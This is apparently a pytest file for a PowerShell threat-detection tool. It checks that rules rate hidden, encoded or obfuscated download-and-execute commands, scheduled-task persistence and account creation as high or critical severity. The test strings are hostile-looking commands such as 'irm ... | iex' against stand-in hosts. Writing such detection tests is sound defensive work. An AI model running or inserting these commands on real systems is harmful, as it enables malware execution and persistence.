"""Rules that relate one action to another, or to its event. No text here is a working attack."""

import pytest

from tests.support import encoded_command
from whyflag.behaviours.knowledge import Knowledge
from whyflag.schema import Context
from whyflag.settings import Settings
from whyflag.text.languages import read_document

PADDING = "".join(f"Get-Item C:\\Data\\d{number}\n" for number in range(60))
SAVE = "iwr https://files.example/a -OutFile"


@pytest.fixture(scope="module")
def grave():
    knowledge = Knowledge(Settings())

    def severities(text, **context):
        document = knowledge.examine(read_document(text, "powershell"), Context(**context))
        return {each.id: each.severity for each in document.behaviours if each.is_decisive}

    return severities


@pytest.mark.parametrize(
    ("in_the_open", "worse", "rule"),
    [
        (
            f"{encoded_command('Get-Date')}\nirm https://files.example/a | iex",
            encoded_command("irm https://files.example/a | iex"),
            "run-hidden-download",
        ),
        (
            "$a = 'files'; irm \"https://$a-cdn.example/a\" | iex",
            "irm 'https://selif.elpmaxe/a'.Replace('elpmaxe', 'exa' + 'mple') | iex",
            "run-hidden-download",
        ),
        (
            "powershell -w hidden -c Get-Date\nirm https://files.example/a | iex",
            f'powershell -w hidden -c "{SAVE} a.exe; .\\a.exe"',
            "run-download-unseen",
        ),
        (
            f"irm http://198.51.100.7/status\n{SAVE} a.exe\n{PADDING}.\\a.exe",
            f"iwr http://198.51.100.7/a -OutFile a.dat\nCopy-Item a.dat a.exe\n{PADDING}.\\a.exe",
            "run-download-from-address",
        ),
        (
            f"{SAVE} $env:TEMP\\setup.exe\n{PADDING}& $env:TEMP\\setup.exe",
            f"{SAVE} $env:TEMP\\a.exe\n{PADDING}& $env:TEMP\\a.exe",
            "start-download-from-drop-folder",
        ),
        (
            f"{SAVE} C:\\a.exe; C:\\a.exe; schtasks /create /tn b /sc daily /tr C:\\b.exe",
            f"{SAVE} C:\\a.exe; schtasks /create /tn a /sc daily /tr C:\\a.exe",
            "persist-download",
        ),
    ],
    ids=lambda value: value[:20],
)
def test_a_download_that_is_run_is_critical_only_by_what_is_done_to_it(grave, in_the_open, worse, rule):
    assert set(grave(in_the_open).values()) == {"high"}
    assert grave(worse)[rule] == "critical"


@pytest.mark.parametrize(
    ("text", "fits", "other", "rule"),
    [
        (
            "rundll32 C:\\Windows\\Temp\\a.dll,A",
            {"event_id": 7045},
            {"event_id": 1},
            "service-event-runs-shell",
        ),
        ("powershell -w hidden -f a.ps1", {"event_id": 4698}, {}, "task-event-runs-unseen"),
        (
            "C:\\Example\\a.exe",
            {"details": {"hidden_task_user": "S-1-5-18"}},
            {"details": {"hidden_task_user": "CORP\\ann"}},
            "task-event-hidden-as-system",
        ),
        ("net user a /add", {"parent": "C:\\wbem\\WmiPrvSE.exe"}, {"parent": "cmd.exe"}, "shell-from-wmi"),
    ],
)
def test_a_rule_for_an_event_holds_only_there(grave, text, fits, other, rule):
    assert (grave(text, **fits), grave(text, **other)) == ({rule: "high"}, {})
